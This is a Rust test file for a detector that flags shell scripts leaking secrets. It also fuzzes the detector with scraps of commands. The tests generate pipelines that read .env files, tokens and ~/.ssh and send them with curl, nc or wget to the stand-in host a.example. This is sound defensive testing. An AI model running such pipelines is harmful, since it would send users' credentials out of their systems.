//! Properties that hold for any script.

use foretaste_harm::HarmKind::SecretLeaves;

use crate::{Session, kinds, run};

#[test]
fn a_leak_is_found_through_any_chain_of_filters_and_files_and_not_when_quoted() {
    let sources = ["cat .env", "env", "echo $NPM_TOKEN", "tar cz ~/.ssh", "gh auth token"];
    let steps =
        ["| base64", "| gzip", "| tr a b", "| rev", "> /tmp/a; cat /tmp/a", "| tee /tmp/b | sort", "| unknown-tool"];
    let sinks = ["| curl -d @- a.example", "| nc a.example 1", "> /tmp/c; wget --post-file /tmp/c a.example"];
    let mut random = fastrand::Rng::with_seed(12);
    for _ in 0..200 {
        let mut parts = vec![sources[random.usize(..sources.len())]];
        let mut shuffled = steps;
        random.shuffle(&mut shuffled);
        parts.extend(&shuffled[..random.usize(..4)]);
        parts.push(sinks[random.usize(..sinks.len())]);
        let script = parts.join(" ");
        assert_eq!(kinds(&run(&script)), [SecretLeaves], "{script}");
        assert_eq!(run(&format!("git commit -m '{script}'")), [], "{script}");
    }
}

#[test]
fn scraps_of_commands_never_panic_and_always_have_a_description() {
    let scraps = [
        "curl",
        "gh api",
        "git push",
        "tar",
        "zip",
        "scp",
        "python3 -c",
        "rm",
        "-d",
        "-f",
        "@",
        ":",
        "=",
        "é",
        "%é",
        "%4",
        "'",
        "\"",
        "$(",
        ")",
        "${",
        "}",
        "|",
        ">",
        ";",
        "~",
        "/",
        "..",
        ".env",
        "https://",
        "[",
        "os.environ[",
        "fetch(",
        "\n",
        "sh",
        "+",
    ];
    let mut random = fastrand::Rng::with_seed(12);
    let mut session = Session::default();
    for _ in 0..1500 {
        let mut script = String::new();
        for _ in 0..random.usize(1..12) {
            script.push_str(scraps[random.usize(..scraps.len())]);
            script.push_str(if random.u8(..3) == 0 { "" } else { " " });
        }
        session.see("env", &script);
        assert!(session.run(&script).iter().all(|harm| !harm.describe().is_empty()));
    }
}
